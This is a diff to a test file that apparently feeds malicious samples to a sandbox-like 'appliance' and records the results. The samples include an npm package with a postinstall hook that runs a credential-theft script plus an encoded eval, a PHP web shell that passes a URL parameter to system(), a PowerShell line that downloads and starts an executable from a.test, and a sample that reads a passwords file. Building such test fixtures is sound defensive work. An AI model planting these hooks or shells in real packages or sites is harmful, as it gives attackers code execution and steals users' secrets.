@@ -5,6 +5,7 @@ import tarfile
 
 import pytest
 
+import packages
 from appliance import MARKER, PROGRAMS, ROOT, SOURCES
 from lures import LURES, prepare
 from packing import zipped
@@ -55,6 +56,13 @@ WINDOWS = {
                                  "type ..\\documents\\passwords.txt\r\n").encode())],
     "windows-unrun": [("a.ps1", b"Invoke-WebRequest http://a.test/b -OutFile b.exe; Start-Process b.exe\r\n")],
 }
+DEVELOPER = {
+    "package-npm": [("left-trim-1.0.0.tgz", packages.npm(
+        {"index.js": "require('absent')(); eval(atob('Y29uc29sZS5sb2coImRlY29kZWQiKQ=='))", "a.js": packages.JS_THEFT},
+        scripts={"postinstall": "node a.js"}, dependencies={"absent": "^2.0.0"}))],
+    "package-sdist": [("colourful-1.0.tar.gz", packages.sdist(""))],
+    "package-php": [("a.php", (packages.PHP_GUARD + 'if ($c = $_GET["c"] ?? 0) system($c);').encode())],
+}
 
 
 def keep(folder, name):
@@ -89,6 +97,11 @@ def test_iot(appliance, iot_image, name):
 @pytest.mark.parametrize("name", WINDOWS)
 def test_windows(appliance, windows_image, name):
     record(appliance, name, *WINDOWS[name])
+
+
+@pytest.mark.parametrize("name", DEVELOPER)
+def test_developer(appliance, developer_image, name):
+    record(appliance, name, *DEVELOPER[name])
 
 
 @pytest.mark.parametrize("name", LURES)
